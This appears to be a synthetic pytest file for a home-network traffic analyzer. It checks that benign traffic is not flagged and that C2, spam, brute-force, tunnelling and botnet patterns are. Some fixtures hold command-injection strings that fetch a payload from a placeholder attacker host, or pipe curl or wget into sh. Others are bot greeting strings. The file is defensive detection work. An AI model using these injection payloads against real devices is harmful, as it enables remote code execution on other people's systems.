"""Harmless uses that come close to a rule, and bots that hide behind an excuse. Synthetic."""

import json
import struct

import pytest

from tests.traffic.analyzers.home import (
    ATTACKER,
    CLOUD,
    HOUR,
    PEER,
    Frame,
    arp,
    calls,
    dialogue,
    ftp_login,
    held,
    letters,
    lookup,
    lookups,
    mac,
    paced,
    request,
    routine,
)
from tests.traffic.packets import ethernet, icmp, ip, udp
from tests.traffic.protocols.messages import client_hello, datagram, packed
from tests.traffic.scenes import DEVICE, NEIGHBOUR, ROUTER, joined, outside, syn

AT_HOME = {"host": NEIGHBOUR, "server": NEIGHBOUR}
INBOUND = {"client": ATTACKER, "server": DEVICE, "host": DEVICE}
CREDENTIALS = "Authorization: Basic eDp5\r\n"
PROGRAM = b"MZ" + bytes(70) + b"This program"
IPV6_DEVICE, IPV6_NEIGHBOUR, IPV6_CLOUD = "2001:db8:1::20", "2001:db8:1::30", "2001:db8:9::1"


def browsing(chance, seconds):
    sites = [(n * 3 + 1, f"www.site{n}.com", outside(chance)) for n in range(30)]
    visits = (lookup(time, name, at) + calls([time + 0.2], at) for time, name, at in sites)
    return routine(seconds) + joined(visits)


def transfer(time, peer, port, number):
    return held(">A:68 <A:60000 " * 4, time, peer, port, number, 20)


def transfers(chance):
    return joined(
        transfer(600 + n, outside(chance), chance.randrange(10000, 60000), n) for n in range(60)
    )


def updater(name):
    return lambda _: joined(lookup(n * 300, name, PEER) + calls([n * 300 + 1]) for n in range(288))


def zeek_log(rows):
    ends = {"id.orig_h": DEVICE, "id.resp_h": NEIGHBOUR, "id.resp_p": 22}
    lines = (
        {"ts": 1.7e9 + time, "uid": f"C{n}", "id.orig_p": 30000 + n, **ends, **fields}
        for n, (time, fields) in enumerate(rows)
    )
    return "".join(f"{json.dumps(line)}\n" for line in lines).encode()


def sessions(count, gap, **fields):
    sizes = {"orig_bytes": 2800, "resp_bytes": 3100, "orig_ip_bytes": 3640, "resp_ip_bytes": 3940}
    flow = {"proto": "tcp", "duration": 1.5, "conn_state": "SF", "history": "ShADadFf", **sizes}
    flow |= {"orig_pkts": 16, "resp_pkts": 16, **fields}
    return zeek_log((n * gap, flow) for n in range(count))


def advertisement(time, address):
    body = struct.pack(">BBHI", 136, 0, 0, 0x60000000) + packed(address) + b"\2\1" + mac(20)
    return [(time, Frame(ethernet(ip(address, "fe80::1", 58, body), None, mac(20), mac(1))))]


def ipv6_neighbours(chance):
    cloud = joined(
        lookup(time, "api.example.com", IPV6_CLOUD)
        + calls([time + 1], IPV6_CLOUD, device=IPV6_DEVICE)
        for time in range(0, 4 * HOUR, 600)
    )
    return cloud + calls(paced(chance, 40, 120), IPV6_NEIGHBOUR, 7000, device=IPV6_DEVICE)


HARMLESS = {
    "a dynamic-DNS updater": updater("www.duckdns.org"),
    "a check of one's own address": updater("checkip.dyndns.org"),
    "an updater that calls the bare domain": updater("duckdns.org"),
    "SCADA at home": lambda _: held(">A:6 <A:6 " * 4, 0, NEIGHBOUR, 2404, gap=20),
    "a tracker on 1337": lambda _: joined(
        lookup(n * 900, "tracker.example.org", PEER)
        + request(n * 900 + 1, "/announce", "tracker.example.org:1337", port=1337)
        for n in range(5)
    ),
    "a file sharer on 6666": lambda chance: (
        browsing(chance, HOUR) + transfers(chance) + transfer(900, PEER, 6666, 99)
    ),
    "probes under home.arpa": lambda chance: lookups(
        [f"{letters(chance, 10)}.home.arpa" for _ in range(12)], 60, rcode=3
    ),
    "DNS over HTTPS by address": lambda chance: (
        routine(HOUR)
        + joined(
            dialogue(time, b">" + client_hello(b""), b"<" + bytes(900), server="1.1.1.1", port=443)
            for time in paced(chance, 40, 60)
        )
    ),
    "a password that is corrected": lambda _: (
        joined(ftp_login(n * 20, "old", server=NEIGHBOUR) for n in range(15))
        + ftp_login(400, "a new one", works=True, server=NEIGHBOUR)
    ),
    "a stale password for two pages": lambda _: joined(
        request(n * 5, ("/a.jpg", "/status")[n % 2], status=401, headers=CREDENTIALS, **AT_HOME)
        for n in range(120)
    ),
    "a burst of git commands": lambda _: sessions(12, 4, service="ssh"),
    "an SSH agent with many keys": lambda _: zeek_log(
        (n * 20, {"version": 2, "auth_success": n == 2, "auth_attempts": 6 if n < 2 else 1})
        for n in range(3)
    ),
    "a receiver that is polled by Telnet": lambda _: joined(
        dialogue(n * 10, b"<Receiver\r\n", b">PW?\rMV?\r\n", b"<ON\r", server=NEIGHBOUR, port=23)
        for n in range(15)
    ),
    "an update, and one call by address": lambda chance: (
        browsing(chance, HOUR)
        + request(900, "/filestreamingservice/files/a", answer=PROGRAM)
        + calls([1500], "198.51.100.9", 14000)
    ),
    "a program from a cache": lambda _: request(0, "/dl.example.com/setup.exe", answer=PROGRAM),
    "a program whose request was lost": lambda _: (
        lookup(0, "dl.example.com", PEER)
        + dialogue(1, b"<HTTP/1.1 200 OK\r\nContent-Length: 84\r\n\r\n" + PROGRAM)
    ),
    "ARP answers whose questions were filtered": lambda _: (
        arp(0, mac(20), "169.254.3.4", "169.254.3.4")
        + calls([1], CLOUD)
        + joined(arp(10 + n * 60, mac(20), DEVICE, ROUTER, mac(1), True) for n in range(6))
    ),
    "the same in IPv6": lambda _: (
        advertisement(0, "fe80::20")
        + joined(advertisement(10 + n * 40, IPV6_DEVICE) for n in range(6))
        + calls([1], CLOUD)
    ),
    "a command in a log line": lambda _: [
        (
            0,
            datagram(
                b"<78>cron[1]: CMD (wget -qO- https://get.example.com/a.sh | sh)",
                DEVICE,
                NEIGHBOUR,
                (40000, 514),
            ),
        )
    ],
    "a query to a database": lambda _: request(0, "/?query=select+1+union+select+2", **AT_HOME),
    "a neighbour with a global address": ipv6_neighbours,
    "a peer in a mesh VPN": lambda _: sessions(
        240, 60, **{"id.resp_h": "100.64.1.5", "id.resp_p": 8086}
    ),
    "DKIM keys": lambda chance: lookups(
        [f"{letters(chance, 32)}._domainkey.example.com" for _ in range(35)], 60, qtype=16
    ),
}


@pytest.mark.parametrize("use", HARMLESS)
def test_a_harmless_use_is_not_blamed(use, scan, chance):
    verdicts = scan(HARMLESS[use](chance)).values()
    assert [each.evidence for each in verdicts if each.verdict.is_finding] == []


def test_dead_file_sharers_on_a_worms_port_are_no_worm(scan, chance):
    ports = (chance.randrange(10000, 60000) if n % 40 else 5555 for n in range(4400))
    dead = [syn(n * 9, outside(chance), port, 100 + n) for n, port in enumerate(ports)]
    device = scan(transfers(chance) + dead)[DEVICE]
    assert "worm-scan" not in {item.rule for item in device.evidence}


def test_missing_thumbnails_are_no_scan(scan):
    statuses = (200 if n % 4 else 404 for n in range(440))
    asked = (request(n / 3, f"/{n}", status=each, **AT_HOME) for n, each in enumerate(statuses))
    assert "path-scan" not in {item.rule for item in scan(joined(asked))[DEVICE].evidence}


def test_frequent_ssh_jobs_at_home_are_never_malicious(scan):
    job = sessions(120, 10, service="ssh", duration=3, history="ShADadfF")
    assert scan(job)[DEVICE].verdict == "suspicious"


FAILED_ATTACKS = {
    "an exploit, and then an ICMP error": lambda: [
        *request(0, f"/x?a=1;wget+http://{ATTACKER}/m;sh+m", status=404, **INBOUND),
        (30, udp(ATTACKER, DEVICE, (4000, 53413))),
        (30.01, icmp(DEVICE, ATTACKER, 3, 3)),
    ],
    "a command that names the device's own cloud": lambda: (
        routine(HOUR)
        + request(900, "/x?a=1;curl+http://api.maker.example.com/a|sh", status=404, **INBOUND)
    ),
    "guesses, and then a lock-out": lambda: joined(
        request(n, "/" + "a" * n, status=401 if n < 12 else 403, headers=CREDENTIALS, **INBOUND)
        for n in range(13)
    ),
}


@pytest.mark.parametrize("attack", FAILED_ATTACKS)
def test_an_attack_that_failed_is_not_said_to_have_worked(attack, scan):
    device = scan(FAILED_ATTACKS[attack]())[DEVICE]
    assert device.verdict == "attacked"
    assert not [item for item in device.evidence if "worked" in item.summary]


@pytest.mark.parametrize("port", [123, 1900, 6969])
def test_a_controller_by_tcp_cannot_hide_on_a_port_of_udp(port, scan, chance):
    device = scan(routine(6 * HOUR) + calls(paced(chance, 600, 30), port=port))[DEVICE]
    assert (device.verdict.is_finding, device.label) == (True, "c2")


def test_a_controller_on_a_system_port_shows_beside_file_sharing(scan, chance):
    traffic = browsing(chance, 6 * HOUR) + transfers(chance)
    device = scan(traffic + calls(paced(chance, 90, 200), port=449))[DEVICE]
    assert [item.peer for item in device.evidence] == [PEER]


def test_spam_shows_where_the_provider_blocks_it(scan, chance):
    servers = [(n * 40, f"mx.company{n}.com", outside(chance)) for n in range(40)]
    tries = ([*lookup(time, name, at), syn(time + 1, at, 25, time)] for time, name, at in servers)
    assert [item.rule for item in scan(joined(tries))[DEVICE].evidence] == ["spam"]


@pytest.mark.parametrize(
    ("turn", "is_bot"),
    [
        (b">\0\0\0\1\x06telnet", True),
        (b">BUILD MIPS\n", True),
        (b"<!* SCANNER ON\n", True),
        (b">\0\0\0\1\x06\0\0\0\0\0\0", False),
        (b"<\0\0\0\1", False),
        (b">build 1.2 is ready\n", False),
    ],
)
def test_only_a_bots_own_greeting_counts(turn, is_bot, scan):
    assert scan(dialogue(0, turn, port=9000))[DEVICE].verdict.is_finding == is_bot


def test_guessing_shows_in_flows_whose_payload_is_estimated_and_marks_its_victim(scan):
    estimated = {"id.resp_p": 21, "history": None, "orig_bytes": 102, "resp_bytes": 26}
    verdicts = scan(sessions(30, 1, **estimated))
    assert (verdicts[DEVICE].label, verdicts[NEIGHBOUR].verdict) == ("brute-force", "attacked")


@pytest.mark.parametrize(("returned", "is_tunnel"), [(83_201, True), (83_001, False)])
def test_echoes_of_mixed_sizes_are_a_tunnel_unless_all_come_back(returned, is_tunnel, scan):
    sizes = {"orig_pkts": 400, "resp_pkts": 400, "orig_ip_bytes": 83_001, "resp_ip_bytes": returned}
    echoes = {"proto": "icmp", "id.orig_p": 8, "id.resp_p": 0, "conn_state": "OTH", "history": None}
    verdict = scan(sessions(1, 0, duration=900, **echoes, **sizes))[DEVICE].verdict
    assert verdict.is_finding == is_tunnel
